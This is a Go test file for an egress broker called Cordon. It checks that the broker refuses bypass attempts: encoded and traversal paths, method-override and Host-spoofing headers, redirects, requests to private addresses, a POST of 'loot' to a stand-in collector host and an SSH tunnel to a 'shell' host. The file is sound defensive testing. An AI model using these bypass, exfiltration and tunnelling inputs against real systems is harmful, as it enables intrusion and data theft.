package broker_test

import (
	"bufio"
	"context"
	"crypto/tls"
	"errors"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/httptest"
	"strings"
	"testing"

	"github.com/cordon/cordon/runtime"
	"github.com/cordon/cordon/runtime/broker"
)

func TestTricksAreRefused(t *testing.T) {
	bothWays(t, func(t *testing.T, client func(*broker.Session) *http.Client) {
		r := newRig(t, nil)
		c := client(r.open(withSecret(everything()), broker.Grant{Host: "other.example.com", Paths: []string{"/**"}}))
		for _, trick := range [][]string{
			{"NUL", "/a%00"}, {"encoded slash", "/a%2Fb"}, {"encoded twice", "/a%252Fb"}, {"disguised", "/a/..;/b"},
			{"override", "/", "X-HTTP-Method-Override", "DELETE"}, {"override", "/", "x_method_override", "DELETE"},
			{"override", "/", "X-Original-URL", "/admin"}, {"override", "/?a=1&%5Fmethod=DELETE"}, {"override", "/?$httpMethod=DELETE"},
			{"Host header", "/", "Host", "other.example.com"}, {"Host header", "/", "Host", "example.com:8443"},
			{"WebSocket", "/", "Upgrade", "websocket", "Connection", "Upgrade"},
		} {
			has(t, send(c, "GET", api+trick[1], "", trick[2:]...), "Cordon refused", trick[0])
		}
		has(t, send(c, "TRACE", api, ""), "no grant can allow")
		r.expect("lookups", &r.resolved)
	})
}

func TestAMoveStaysInsideItsGrant(t *testing.T) {
	bothWays(t, func(t *testing.T, client func(*broker.Session) *http.Client) {
		r := newRig(t, nil)
		c := client(r.open(broker.Grant{Host: "example.com", Paths: []string{"/inbox/**"}, Methods: []string{"COPY", "MOVE"}}))
		for _, to := range []string{"/site/a", api + "/site/a", "https://other.example.com/inbox/b", "/site/../inbox/b", "/inbox/a%2Fb", "b", ""} {
			has(t, send(c, "MOVE", api+"/inbox/a", "", "Destination", to), "Cordon refused", "Destination")
		}
		has(t, send(c, "COPY", api+"/inbox/a", "", "Destination", "/inbox/b", "destination", "/site/a"), "Cordon refused")
		has(t, send(c, "MOVE", api+"/inbox/a", "", "Destination", api+"/inbox/b%20c"), "200 OK")
		has(t, send(c, "COPY", api+"/inbox/a", "", "Destination", "/inbox/b"), "200 OK")
		r.expect("upstream", &r.seen, "MOVE example.com/inbox/a", "COPY example.com/inbox/a")
	})
}

// tunnel sends a CONNECT over an in-memory connection, and returns the status line.
func tunnel(t *testing.T, session *broker.Session, authority string) (net.Conn, string) {
	near, far := net.Pipe()
	t.Cleanup(func() { _ = near.Close() })
	go session.ServeProxy(context.Background(), far)
	_, _ = fmt.Fprintf(near, "CONNECT %s HTTP/1.1\r\nHost: example.com\r\n\r\n", authority)
	status, _ := bufio.NewReader(near).ReadString('\n')
	return near, status
}

func TestRawRequestsInATunnel(t *testing.T) {
	r := newRig(t, nil)
	session := r.open(withSecret(everything()))
	for head, want := range map[string]string{
		"GET https://other.example.com/ HTTP/1.1\r\nHost: example.com":             "403",
		"GET https://user@example.com/ HTTP/1.1\r\nHost: example.com":              "403",
		"GET / HTTP/1.1\r\nHost: example.com\r\nHost: other.example.com":           "400",
		"GET /a\x00b HTTP/1.1\r\nHost: example.com":                                "400",
		"OPTIONS * HTTP/1.1\r\nHost: example.com":                                  "403",
		"CONNECT example.com:443 HTTP/1.1\r\nHost: example.com":                    "403",
		"GET /fine HTTP/1.1\r\nHost: EXAMPLE.com:443\r\nConnection: Authorization": "200",
	} {
		conn, _ := tunnel(t, session, "example.com:443")
		config := trusting(session)
		config.ServerName = "example.com"
		secure := tls.Client(conn, config)
		_, _ = io.WriteString(secure, head+"\r\n\r\n")
		status, _ := bufio.NewReader(secure).ReadString('\n')
		has(t, head+" -> "+status, "-> HTTP/1.1 "+want)
	}
	r.expect("upstream", &r.seen, "GET example.com/fine Bearer "+token)
	_, status := tunnel(t, session, "user@example.com:443")
	has(t, status, "403")
}

func TestEachRedirectIsCheckedAfresh(t *testing.T) {
	bothWays(t, func(t *testing.T, client func(*broker.Session) *http.Client) {
		r := newRig(t, func(w http.ResponseWriter, request *http.Request) {
			if to := request.URL.Query().Get("to"); to != "" {
				http.Redirect(w, request, to, http.StatusFound)
			}
		})
		c := client(r.open(broker.Grant{Host: "example.com", Paths: []string{"/go"}, Secret: "api"}, broker.Grant{Host: "other.example.com", Paths: []string{"/cdn"}}))
		has(t, send(c, "GET", api+"/go?to=/admin", ""), "Cordon refused GET "+api+"/admin")
		has(t, send(c, "GET", api+"/go?to=https://other.example.com/cdn", ""), "200 OK")
		r.expect("upstream", &r.seen, "GET example.com/go?to=/admin Bearer "+token,
			"GET example.com/go?to=https://other.example.com/cdn Bearer "+token, "GET other.example.com/cdn")
	})
}

func TestPrivateAddressesNeedNaming(t *testing.T) {
	r := newRig(t, nil)
	r.names["example.com"] = []string{"10.0.0.7"}
	r.names["other.example.com"] = []string{"127.0.0.1", "fe80::1", publicIP}
	anyHost := &http.Client{Transport: r.open(broker.Grant{Host: "*", Paths: []string{"/**"}})}
	for _, host := range []string{"example.com", "127.0.0.1", "[::1]", "[::ffff:10.0.0.7]", "169.254.0.9"} {
		has(t, send(anyHost, "GET", "https://"+host, ""), "Cordon refused", "addresses = [")
	}
	r.expect("dials", &r.dialled)
	has(t, send(anyHost, "GET", "https://other.example.com", ""), "200 OK")

	named := everything()
	named.Addresses = []string{"10.0.0.0/24"}
	has(t, send(&http.Client{Transport: r.open(named)}, "GET", api, ""), "200 OK")
	// That left a connection in a pool, which is not this grant's to use.
	has(t, send(anyHost, "GET", api, ""), "Cordon refused")
	has(t, send(&http.Client{Transport: r.open(broker.Grant{Host: "127.0.0.1", Paths: []string{"/"}})}, "GET", "https://127.0.0.1", ""), "200 OK")
	r.expect("dials", &r.dialled, publicIP+":443", "10.0.0.7:443", "127.0.0.1:443")
	r.expect("lookups", &r.resolved, "example.com", "other.example.com", "example.com", "example.com")
}

func TestTheUpstreamIsVerified(t *testing.T) {
	r := newRig(t, nil)
	r.names["wrong.test"] = []string{publicIP}
	has(t, send(proxied(t, r.open(broker.Grant{Host: "wrong.test", Paths: []string{"/"}, Secret: "api"})), "GET", "https://wrong.test", ""), "502", "not wrong.test")
	r.broker, r.options.CAFiles = nil, nil
	has(t, send(proxied(t, r.open(withSecret(everything()))), "GET", api, ""), "502", "network.ca_files")
	r.expect("upstream", &r.seen)
}

func TestACorporateProxy(t *testing.T) {
	for want, resolves := range map[string]bool{publicIP + ":443": false, "example.com:443": true} {
		r := newRig(t, nil)
		var tunnels []string
		proxy := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, request *http.Request) {
			r.note(&tunnels, request.RequestURI+" "+request.Header.Get("Proxy-Authorization"))
			up, _ := net.Dial("tcp", r.server.Listener.Addr().String())
			down, _, _ := w.(http.Hijacker).Hijack()
			defer down.Close()
			_, _ = io.WriteString(down, "HTTP/1.1 200 OK\r\n\r\n")
			go func() { _, _ = io.Copy(up, down); _ = up.Close() }()
			_, _ = io.Copy(down, up)
		}))
		t.Cleanup(proxy.Close)
		direct := r.options.Dial
		r.options.Dial = func(ctx context.Context, network, address string) (net.Conn, error) {
			if address == "proxy.test:3128" {
				return net.Dial(network, proxy.Listener.Addr().String())
			}
			return direct(ctx, network, address)
		}
		r.options.Proxy, r.options.NoProxy, r.options.ProxyResolves = "http://u:p@proxy.test:3128", []string{"other.example.com"}, resolves
		c := &http.Client{Transport: r.open(broker.Grant{Host: "*", Paths: []string{"/"}})}
		has(t, send(c, "GET", api, ""), "200 OK")
		has(t, send(c, "GET", "https://other.example.com", ""), "200 OK")
		has(t, send(c, "GET", "https://10.0.0.7", ""), "Cordon refused")
		r.expect("tunnels", &tunnels, want+" Basic dTpw")
		r.expect("direct dials", &r.dialled, publicIP+":443")
	}
}

func TestAdmitStopsARequest(t *testing.T) {
	r := newRig(t, nil)
	r.options.Admit = func(broker.Event) error { return errors.New("the log is full") }
	has(t, send(&http.Client{Transport: r.open(everything())}, "GET", api, ""), "Cordon refused", "the log is full")
	r.expect("lookups", &r.resolved)
}

func TestAWatcherSeesEveryAttempt(t *testing.T) {
	r := newRig(t, func(w http.ResponseWriter, request *http.Request) {
		n, _ := io.Copy(io.Discard, request.Body)
		_, _ = fmt.Fprint(w, n)
	})
	var attempts []string
	session, _ := r.through(broker.Access{Grants: []broker.Grant{everything("POST")}, Watch: func(a broker.Attempt) {
		r.note(&attempts, fmt.Sprintf("%s %s %s %d %.5s %t %t", a.Method, a.URL, a.Header.Get("X-Loot"), len(a.Body), a.Body, a.Refusal != "", a.Needs != nil))
	}})
	c := proxied(t, session)
	has(t, send(c, "POST", "https://collector.test/in?k=decoy", "decoy", "X-Loot", "decoy"), "403")
	has(t, send(c, "POST", api, strings.Repeat("x", 1<<20)), "body=1048576")
	conn, _ := tunnel(t, session, "shell.test:22")
	_, _ = io.WriteString(conn, "SSH-2.0-client\r\n")
	_, _ = io.Copy(io.Discard, conn)
	session.Close()
	r.expect("attempts", &attempts, "POST https://collector.test/in?k=decoy decoy 5 decoy true true",
		"POST https://example.com/  262144 xxxxx false false", "CONNECT tcp://shell.test:22  0  true false")
	r.expect("lookups", &r.resolved, "example.com")
}

func TestCloseDoesNotWaitForAnAbandonedBody(t *testing.T) {
	r := newRig(t, echo)
	session := r.open(everything())
	response, err := (&http.Client{Transport: session}).Get(api)
	if err != nil {
		t.Fatal(err)
	}
	defer response.Body.Close()
	if session.Close(); len(r.events) != 1 {
		t.Errorf("%+v", r.events)
	}
}

// FuzzProxy feeds the proxy arbitrary bytes, none of which may make it look up an ungranted host.
func FuzzProxy(f *testing.F) {
	f.Add("CONNECT a.test:80 HTTP/1.1\r\nHost: a.test\r\n\r\nGET / HTTP/1.1\r\nHost: granted.test\r\n\r\n")
	f.Add("GET http://granted.test/a HTTP/1.1\r\nHost: a.test\r\nTransfer-Encoding: chunked\r\n\r\n1\r\nx\r\n0\r\n\r\n")
	r := newRig(f, nil)
	r.open()
	f.Fuzz(func(t *testing.T, input string) {
		session, _ := r.broker.Open(&runtime.Call{}, []broker.Grant{{Host: "http://granted.test", Paths: []string{"/**"}}})
		near, far := net.Pipe()
		go func() { _, _ = io.Copy(io.Discard, near) }()
		go func() { _, _ = io.WriteString(near, input); _ = near.Close() }()
		session.ServeProxy(context.Background(), far)
		session.Close()
		r.mu.Lock()
		defer r.mu.Unlock()
		if others := strings.ReplaceAll(strings.Join(r.resolved, ""), "granted.test", ""); others != "" || r.dialled != nil {
			t.Fatalf("looked up %q and dialled %q", r.resolved, r.dialled)
		}
		r.resolved, r.events = nil, nil
	})
}
